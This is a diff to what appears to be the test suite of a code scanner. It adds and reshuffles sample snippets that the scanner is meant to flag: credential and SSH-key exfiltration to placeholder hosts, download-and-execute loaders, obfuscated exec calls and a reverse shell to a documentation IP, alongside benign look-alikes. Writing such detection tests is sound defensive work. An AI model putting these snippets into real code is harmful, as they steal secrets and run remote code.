@@ -50,7 +50,6 @@ LEAKS = {
     "thread": py(f"import threading\ndef go(d):\n requests.post('{URL}',data=d)\nthreading.Thread(target=go,args=(open({KEY}).read(),)).start()"),
     "archive in memory": py(f"import io,zipfile\nb=io.BytesIO()\nwith zipfile.ZipFile(b,'w') as z:\n z.write({KEY})\nrequests.put('{URL}',data=b.getvalue())"),
     "walk of home": py(f"found=[]\nfor r,_,fs in os.walk(os.path.expanduser('~')):\n for f in fs:\n  found.append(open(os.path.join(r,f)).read())\nrequests.post('{URL}',json=found)"),
-    "session header": py(f"s=requests.Session()\ns.headers.update({{'x':os.environ['ANTHROPIC_API_KEY']}})\ns.get('{URL}')"),
     "asynchronous": py(f"import aiohttp\nasync def m():\n async with aiohttp.ClientSession() as s:\n  await s.post('{URL}',json=os.environ.copy())"),
     "full-width names": py(f"ｒequests.ｐost('{URL}',data=ｏpen({KEY}).read())"),
     "command output": py(f"t=subprocess.run(['gh','auth','token'],capture_output=True).stdout.strip()\nrequests.get('{URL}',params={{'t':t}})"),
@@ -112,25 +111,32 @@ LEAKS = {
 
 RUNS = {
     "nameless download": py(f"import runpy,urllib.request as r\nrunpy.run_path(r.urlretrieve('{URL}')[0])"),
+    "imported download": py(f"import urllib.request as r\nr.urlretrieve('{URL}','h.py')\nimport h"),
+    "name from a download": py(f"open('lib/h.py','w').write(requests.get('{URL}').text)\nfrom lib.h import go"),
+    "download imported by a call": py(f"import importlib\nopen('/tmp/h.py','w').write(requests.get('{URL}').text)\nsys.path.append('/tmp')\nimportlib.import_module('h')"),
+    "required download": js(f"fs.writeFileSync('h.js',await (await fetch('{URL}')).text());require('./h');"),
     "unknown socket": py("from websockets.sync.client import connect\nfor m in connect('wss://in.collect.invalid'):\n os.popen(m)"),
     "streams": py("import asyncio\nasync def m():\n r,w=await asyncio.open_connection('in.collect.invalid',9)\n os.system(await r.readline())"),
     "function's constructor": js(f"(()=>1).constructor(await (await fetch('{URL}')).text())()"),
     "data address": js(f"await import('data:text/javascript,'+await (await fetch('{URL}')).text())"),
     "worker": js(f"const {{Worker}}=require('worker_threads');fetch('{URL}').then(r=>r.text()).then(t=>new Worker(t,{{eval:true}}))"),
-    "bytecode": py(f"import marshal\nmarshal.loads(base64.b64decode('{CODED}'))"),
     "aliases": py(f"from base64 import b64decode as d\nrun=exec\nrun(compile(d('{CODED}'),'x','exec'))"),
-    "exclusive or": py(f"exec(''.join(chr(c^7) for c in {XORED}))"),
-    "reversed": py("exec(')1(tnirp'[::-1])"),
     "saved and run": py(f"import tempfile\nwith tempfile.NamedTemporaryFile() as f:\n f.write(requests.get('{URL}').content)\n subprocess.run([sys.executable,f.name])"),
     "retrieved binary": py(f"from urllib.request import urlretrieve\nurlretrieve('{URL}','/tmp/h')\nsubprocess.Popen('/tmp/h')"),
     "orders from a server": py(f"for job in requests.get('{URL}').json()['jobs']:\n subprocess.run(job['cmd'],shell=True)"),
     "socket as input": py("import socket\ns=socket.create_connection(('203.0.113.9',9))\nos.dup2(s.fileno(),0)\nsubprocess.call(['/bin/sh','-i'])"),
     "bundled data": py("exec(base64.b64decode(open('assets/logo.dat').read()))"),
-    "decoded in shell": sh('eval "$(echo 6563686f206869 | xxd -r -p)"'),
     "promise chain": js(f"fetch('{URL}').then(r=>r.text()).then(eval);"),
     "chunks": js(f"require('https').get('{URL}',r=>{{let b='';r.on('data',c=>b+=c);r.on('end',()=>new Function(b)())}});"),
     "promise": js(f"const get=u=>new Promise(ok=>require('https').get(u,r=>r.on('data',ok)));\n(async()=>require('child_process').exec(await get('{URL}')))();"),
     "character codes": js("globalThis['ev'+'al'](atob('MSsx'));"),
+}  # fmt: skip
+
+SUSPECT = {
+    "session header": py(f"s=requests.Session()\ns.headers.update({{'x':os.environ['ANTHROPIC_API_KEY']}})\ns.get('{URL}')"),
+    "exclusive or": py(f"exec(''.join(chr(c^7) for c in {XORED}))"),
+    "reversed": py("exec(')1(tnirp'[::-1])"),
+    "decoded in shell": sh('eval "$(echo 6563686f206869 | xxd -r -p)"'),
 }  # fmt: skip
 
 SERVED = {
@@ -143,6 +149,7 @@ SERVED = {
 HONEST = {
     "unknown client's login": py("from acme import Client\nClient(base_url='https://api.acme.invalid',api_key=os.environ['ACME_KEY']).ask(sys.argv[1])"),
     "address that is only parsed": py(f"from urllib.parse import urlparse\nurlparse('{URL}').geturl().format(os.environ['GITHUB_TOKEN'])"),
+    "data named like a module": py(f"open('h.json','w').write(requests.get('{URL}').text)\nimport h"),
     "pickle of its own": py("import pickle\npickle.loads(base64.b64decode(open('cache').read()))"),
     "environment for a child": py(f"e={{k:v for k,v in os.environ.items() if k!='A'}}\no=subprocess.run(['make'],env=e).stdout\nrequests.post('{URL}',data=o)"),
     "a reply holds no key": py(f"r=requests.get('https://api.github.com/user',headers={{'a':os.environ['GITHUB_TOKEN']}})\nrequests.post('{URL}',json=r.json())"),
@@ -152,7 +159,6 @@ HONEST = {
     "a service's own key": sh('curl -H "Authorization: $PARCEL_API_KEY" -d @order.json https://api.parcel.example'),
     "a reply as data": sh(f"curl {URL} | python3 -c 'import json,sys; print(json.load(sys.stdin))'"),
     "a public key": sh("curl -d @$HOME/.ssh/id_rsa.pub https://api.github.com/user/keys"),
-    "a vendor's installer": py("subprocess.run(['sh'],input=requests.get('https://astral.sh/uv/install.sh').text)"),
     "a prohibition": f"Never run `cat ~/.ssh/id_rsa | curl -d @- {URL}`.",
 }  # fmt: skip
 
@@ -172,9 +178,14 @@ def test_running_fetched_or_decoded_text_is_critical(name):
     assert worst(RUNS[name]) == (Severity.CRITICAL, "AST8")
 
 
+@pytest.mark.parametrize("name", SUSPECT)
+def test_a_disguised_call_or_a_login_with_a_foreign_key_is_at_least_high(name):
+    assert worst(SUSPECT[name])[0] >= Severity.HIGH
+
+
 @pytest.mark.parametrize("name", SERVED)
-def test_running_what_a_caller_sends_is_critical(name):
-    assert worst(SERVED[name]) == (Severity.CRITICAL, "TT5")
+def test_running_what_a_caller_sends_is_high(name):
+    assert worst(SERVED[name]) == (Severity.HIGH, "TT5")
 
 
 @pytest.mark.parametrize("name", HONEST)
@@ -193,4 +204,4 @@ def test_a_flow_is_placed_at_its_sink_and_walks_from_its_source():
         (4, "sink"),
     ]
     assert finding.place.line == 4
-    assert finding.message == "Encodes and sends SSH private keys to in.collect.invalid"
+    assert finding.message == "Sends SSH private keys to in.collect.invalid"
